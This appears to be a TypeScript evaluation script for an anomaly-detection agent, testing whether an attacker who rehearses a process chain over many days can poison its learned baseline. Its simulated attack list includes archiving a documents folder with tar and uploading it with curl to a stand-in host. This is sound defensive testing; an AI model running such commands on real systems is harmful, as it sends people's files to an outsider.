// An intruder rehearses an attack for weeks, a step further each few days, so that it will be taken for normal.
import { DEFAULT_LEARNING } from '../../electron/agent/config/config.ts';
import type { PicketRecord } from '../../electron/protocol/records.ts';
import { DAY, HOUR } from '../../electron/protocol/time.ts';
import { printTable } from '../report.ts';
import { FIRST_DAY, lineOfDescent, ordinaryDay, ordinaryDays } from './made-up-days.ts';
import { replayAll } from './replays.ts';

const QUIET_DAYS = 10;
const ATTACK = [
  'evince',
  'sh -c helper',
  'python3 -m helper',
  'tar czf bundle documents',
  'curl -T bundle https://far.invalid/in',
];

function attackAt(day: number, hour: number, steps: number): PicketRecord[] {
  return lineOfDescent(FIRST_DAY + day * DAY + hour * HOUR, ATTACK.slice(0, steps + 1));
}

/** What learned behaviour makes of the whole attack. With 0 `daysPerStep` there is no rehearsal. */
export function evaluatePoisoning(
  daysPerStep: number,
  gated: boolean,
): { score: number; alerts: number; notified: boolean } {
  const days = daysPerStep * (ATTACK.length - 1);
  const rehearsals = Array.from({ length: days }, (_, past) => {
    const [day, steps] = [QUIET_DAYS + past, 1 + Math.floor(past / daysPerStep)];
    const events = [...ordinaryDay(day), ...[10.5, 12.5, 14.5].flatMap((hour) => attackAt(day, hour, steps))];
    return events.sort((a, b) => a['@timestamp'].localeCompare(b['@timestamp']));
  });
  const attack = attackAt(QUIET_DAYS + days, 10.5, ATTACK.length);
  const results = replayAll(
    [...ordinaryDays(0, QUIET_DAYS), ...rehearsals.flat(), ...attack],
    'no rules',
    DEFAULT_LEARNING,
    gated,
  );
  const final = results.slice(-attack.length);
  return {
    score: Math.max(...final.map(({ score }) => score)),
    alerts: final.flatMap(({ alerts }) => alerts).length,
    notified: results.some(({ alerts }) => alerts.some(({ picket }) => picket.notified)),
  };
}

export function reportPoisoning(): void {
  const cell = (daysPerStep: number, gated: boolean): string => {
    const { score, alerts, notified } = evaluatePoisoning(daysPerStep, gated);
    return `${score.toFixed(2)}, ${alerts} alerts${notified ? ', has notified' : ''}`;
  };
  printTable(
    'The highest score of a four-step attack, and its alerts, after rehearsals three times a day. No rules',
    [0, 1, 3, 7, 20, 40].map((daysPerStep) => ({
      'days for each step': daysPerStep || 'no rehearsal',
      'with the gate': cell(daysPerStep, true),
      without: cell(daysPerStep, false),
    })),
  );
}
